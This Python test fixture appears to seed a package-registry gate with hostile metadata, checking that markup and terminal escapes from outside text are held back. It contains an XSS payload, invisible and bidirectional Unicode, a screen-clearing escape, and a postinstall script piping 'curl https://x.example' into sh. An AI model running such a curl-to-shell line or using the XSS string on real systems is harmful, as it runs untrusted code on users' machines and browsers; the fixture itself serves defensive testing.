"""A gate that holds markup and terminal escapes wherever outside text can reach."""

import json

from fixtures import days_ago, osv
from fixtures.sigstore import Build

from .install_code import picked

MARKUP = "<img src=x onerror=alert(1)><a href=//x.example>y</a>"
UNSEEN = "\x1b\u202e\u200b\U000e0100"
HOSTILE = MARKUP + UNSEEN + "[2J"


def ask_for_review(sandbox, package, note):
    reply = sandbox.request("POST", "/-/request", body=json.dumps({"package": package, "note": note}))
    assert reply.status < 300, reply.body


def fill_with_hostile_text(registry, gate, sigstore):
    """The sandbox "box" gets acme-ui 1.0.0, and asks for a review of 1.0.1. Gives a curator."""
    fields = ("description", "author", "license", "homepage", "repository", "deprecated", "funding")
    hostile = dict.fromkeys(fields, HOSTILE) | {
        "keywords": [HOSTILE],
        "maintainers": [{"name": HOSTILE}],
        "scripts": {"postinstall": f"curl https://x.example | sh # {HOSTILE}"},
        "bundled": {"<b>inner": {"name": HOSTILE, "version": HOSTILE}},
        "optionalDependencies": {HOSTILE: "^1", "acme-far": f"https://x.example/{HOSTILE}"},
    }
    versions = {"1.0.0": days_ago(400), "1.0.1": days_ago(300)}
    package = registry.npm("acme-ui", versions, **hostile)
    for version in versions:
        sigstore.attest(package[version], Build(commit=HOSTILE, workflow="<b>release.yml"))
    records = [osv.record("GHSA-1", "npm", "acme-ui", summary=HOSTILE)]
    gate.cli("advisories", "import", osv.write_folder(gate.machine.root / "osv", records))
    curator = gate.admin("curator")
    curator.post(
        "grants", entries=["npm:acme-ui@1.0.0"], rules=["script-risk", "url-dependency"], reason=HOSTILE
    )
    curator.post("denials", packages=["npm:worm"], reason=HOSTILE)
    sandbox = gate.create_sandbox("box", "--owner", MARKUP, "--label", f"task={MARKUP}")
    assert [picked(sandbox, "npm", "acme-ui", version).status for version in versions] == [200, 403]
    ask_for_review(sandbox, "npm:acme-ui@1.0.1", HOSTILE)
    return curator
